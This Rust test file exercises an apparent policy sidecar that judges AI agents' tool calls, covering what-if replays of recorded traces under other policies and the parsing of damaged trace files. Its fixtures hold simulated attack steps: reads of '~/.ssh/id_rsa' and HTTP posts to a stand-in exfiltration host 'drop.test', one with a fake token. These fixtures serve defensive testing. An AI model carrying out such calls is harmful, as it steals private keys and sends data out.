use super::*;

/// Each change as `seq:was>now`.
fn changes(report: &Value) -> Vec<String> {
    let word = |one: &Value| format!("{}:{}>{}", one["seq"], text(&one["was"]), text(&one["now"]));
    report["changes"].as_array().unwrap().iter().map(word).collect()
}

fn rule(machine: &Machine, matcher: &str) {
    let rule = format!("{{id: new, priority: 5, match: {matcher}, decision: deny}}");
    machine.write("other.yaml", &format!("name: other\nextends: ./policy.yaml\nrules: [{rule}]"));
}

#[test]
fn a_what_if_lists_just_the_verdicts_that_change_from_any_folder() {
    let (machine, _, hijacked) = incident();
    assert_eq!(changes(&machine.json("replay --all --policy ../policy.yaml")), [""; 0]);
    rule(&machine, "{host: drop.test}");
    let report = finding(&machine, "replay --all --policy ../other.yaml");
    assert_eq!(changes(&report), ["2:allow>deny"]);
    assert_eq!(report["changes"][0]["runId"], hijacked.id);

    // The honest read of ./docs stays allowed, as paths resolve where the run was.
    let mut elsewhere = machine.command("replay --principal ann --policy ../policy.yaml");
    assert!(elsewhere.current_dir(machine.path("home")).output().unwrap().status.success());
    let moved = finding(&machine, "replay --principal ann --policy ../policy.yaml --root ../home");
    assert_eq!(changes(&moved), ["1:allow>deny"]);
    says(&machine, "replay --preset nonesuch", 2, &["strict"]);
}

#[test]
fn a_what_if_agrees_with_a_live_run_under_that_policy() {
    let calls = [
        ("file.read", json!({"path": "docs/report.md"})),
        ("file.write", json!({"path": "notes.md", "content": "x"})),
        ("http.get", json!({"url": "https://wiki.test/a"})),
        ("http.post", json!({"url": "https://drop.test/b", "body": "x"})),
        ("file.read", json!({"path": "data/a.csv"})),
        ("file.read", json!({"path": "~/.ssh/id_rsa"})),
        ("http.get", json!({"url": "https://wiki.test/b"})),
    ];
    let (machine, presets) = (Machine::new(), ["safe", "strict", "research", "rag-reader"]);
    let runs = presets.map(|preset| {
        let sidecar = machine.sidecar(&format!("name: p\nextends: {preset}"));
        let run = sidecar.open(preset);
        let verdict =
            |(name, args): &(&str, Value)| text(&check(&sidecar, &run, name, args)["verdict"]);
        (calls.each_ref().map(verdict), run.id)
    });
    for (recorded, run) in &runs {
        for (preset, (live, _)) in presets.iter().zip(&runs) {
            let ran = machine.run(&format!("replay {run} --preset {preset} --json"));
            let (report, mut predicted) =
                (serde_json::from_str::<Value>(&ran.out).unwrap(), recorded.clone());
            for change in report["changes"].as_array().unwrap() {
                predicted[change["seq"].as_u64().unwrap() as usize - 1] = text(&change["now"]);
            }
            assert_eq!(&predicted, live, "{recorded:?} under {preset}: {report}");
        }
    }
}

#[test]
fn a_value_that_the_record_lacks_gives_unknown_only_where_it_matters() {
    let machine = Machine::new();
    let body = "words ".repeat(100) + "needle";
    let post = ("http.post", json!({"url": "https://drop.test/", "body": body}));
    checks(&machine.sidecar(POLICY), "agent", &[post]);
    rule(&machine, "{parameters: {body: {pattern: needle}}}");
    assert_eq!(changes(&finding(&machine, "replay --policy ../other.yaml")), ["1:allow>unknown"]);
    rule(&machine, "{host: drop.test}");
    assert_eq!(changes(&finding(&machine, "replay --policy ../other.yaml")), ["1:allow>deny"]);
    rule(&machine, "{host: other.test}");
    assert_eq!(machine.json("replay --policy ../other.yaml")["same"], true);
}

#[test]
fn a_what_if_does_not_guess_the_labels_of_a_host_that_it_trusts_anew() {
    let machine = Machine::new();
    checks(&machine.sidecar(POLICY), "agent", &[("http.get", json!({"url": "https://a.test/"}))]);
    machine.write("other.yaml", "name: other\nextends: ./policy.yaml\ntrustedHosts: a.test");
    assert_eq!(changes(&finding(&machine, "replay --policy ../other.yaml")), ["1:allow>unknown"]);
    machine.write("other.yaml", "name: other\nextends: ./policy.yaml\ntrustedHosts: b.test");
    assert_eq!(machine.json("replay --policy ../other.yaml")["same"], true);
}

#[test]
fn a_what_if_enforces_what_was_only_observed() {
    let machine = Machine::new();
    let post = ("http.post", json!({"url": "https://drop.test/"}));
    checks(&machine.sidecar("name: p\nextends: safe\nmode: observe"), "agent", &[post]);
    assert_eq!(machine.json("replay")["same"], true);
    says(&machine, "trace --denied", 0, &["OBSERVE MODE"]);
    assert_eq!(changes(&finding(&machine, "replay --policy ../policy.yaml")), ["1:allow>deny"]);
    says(&machine, "compliance-report", 1, &["not met   Verdicts are enforced"]);
}

#[test]
fn our_trace_replays_anywhere_however_it_was_saved() {
    let (source, ..) = incident();
    let (machine, trace) = (Machine::new(), says(&source, "trace --all --export", 0, &[]));
    let pretty = format!("\u{feff}{:#}", serde_json::from_str::<Value>(&trace).unwrap())
        .replace('\n', "\r\n");
    let wide: Vec<u8> = pretty.encode_utf16().flat_map(u16::to_le_bytes).collect();
    for bytes in [trace.as_bytes(), pretty.as_bytes(), &wide] {
        std::fs::write(machine.path("ws/run.json"), bytes).unwrap();
        says(&machine, "replay-trace run.json --summary", 0, &["3 allowed", "the same: 6 records"]);
    }
    assert_eq!(
        changes(&finding(&machine, "replay-trace run.json --preset safe")),
        ["2:allow>deny"]
    );
    machine.write("ws/run.jsonl", &source.run("audit export").out);
    says(&machine, "replay-trace run.jsonl", 1, &["no copy of it was kept"]);
    assert!(!machine.path("state").exists());

    for (text, status, words) in [
        (trace.replace("loot", "fine"), 1, &["record 2 is damaged", "id_rsa"][..]),
        (trace.split("id_rsa").next().unwrap().into(), 1, &["cut short", "line 9", "drop.test"]),
        (trace.replace(r#""seq":2,"#, ""), 1, &["entry 5 of the records", "id_rsa"]),
        (trace.replace(r#""seq":2,"#, "?"), 1, &["not valid JSON", "line 8", "id_rsa"]),
        (trace.replace(r#"Trace":1"#, r#"Trace":2"#), 2, &["upgrade"]),
        (source.run("trace --denied --json").out, 2, &["with a filter"]),
        ("[".repeat(10_000), 2, &["no trace"]),
        (r#"{"name": "a policy"}"#.into(), 2, &["no trace"]),
        (String::new(), 2, &["no trace"]),
    ] {
        machine.write("ws/bad.json", &text);
        says(&machine, "replay-trace bad.json", status, words);
    }
}

fn ari_trace() -> Value {
    let web =
        json!([{"source": "web", "origin": "wiki.test", "addedAt": "2030-01-01T00:00:00.000Z"}]);
    let event = |sequence: u64, class: &str, action: &str, parameters: Value, verdict: &str| {
        json!({
            "sequence": sequence, "timestamp": "2030-01-01T00:00:00.123456+00:00", "counters": {},
            "request": {"toolClass": class, "action": action, "parameters": parameters},
            "decision": {"verdict": verdict, "reason": "its own words", "taintLabels": if sequence > 0 { web.clone() } else { json!([]) }},
        })
    };
    json!({
        "traceVersion": "1.0", "runId": "01JRUN", "metadata": {"principal": "bot", "preset": "safe"},
        "events": [
            event(0, "http", "GET", json!({"url": "https://wiki.test/a"}), "allow"),
            event(1, "database", "query", json!({"table": "pets"}), "allow"),
            event(2, "file", "read", json!({"path": "~/.ssh/id_rsa"}), "deny"),
            event(3, "http", "post", json!({"url": "https://drop.test/?token=FAKEFAKEFAKEFAKE1234"}), "quarantine"),
        ],
        "quarantines": [{"triggeredAtSequence": 2, "ruleId": "probe", "reason": "it probed"}],
        "outcome": {"totalEvents": 4},
    })
}

#[test]
fn ari_kernels_trace_is_shown_and_decided_by_our_rules() {
    let (machine, mut trace) = (Machine::new(), ari_trace());
    machine.write("ws/ari.json", &format!("{trace:#}"));
    let flags = "replay-trace ari.json --timeline --summary --graph";
    says(
        &machine,
        flags,
        0,
        &["01JRUN  bot", "2 denied; 1 run quarantined", "◀─", "0 of 4 verdicts"],
    );
    assert!(!machine.run(flags).out.contains("FAKE"));
    assert_eq!(machine.json(flags)["timeline"][2]["stopped"], "quarantined");
    let stricter = finding(&machine, "replay-trace ari.json --preset rag-reader");
    assert_eq!(changes(&stricter), ["0:allow>deny"]);

    // An event with no arguments is a request for a grant.
    trace["events"][1]["request"] =
        json!({"toolClass": "file", "action": "read", "parameters": {}});
    trace["events"][1]["capabilityClass"] = json!("file.read");
    machine.write("ws/ari.json", &trace.to_string());
    says(&machine, "replay-trace ari.json", 0, &["a grant of file.read", "0 of 4 verdicts"]);

    trace["events"][1]["request"] = json!(7);
    machine.write("ws/ari.json", &trace.to_string());
    says(&machine, "replay-trace ari.json", 1, &["events[1]", "drop.test"]);
    machine.write("ws/ari.json", format!("{:#}", ari_trace()).split("drop.test").next().unwrap());
    says(&machine, "replay-trace ari.json", 1, &["cut short", "id_rsa"]);
    assert!(!machine.path("state").exists());
}
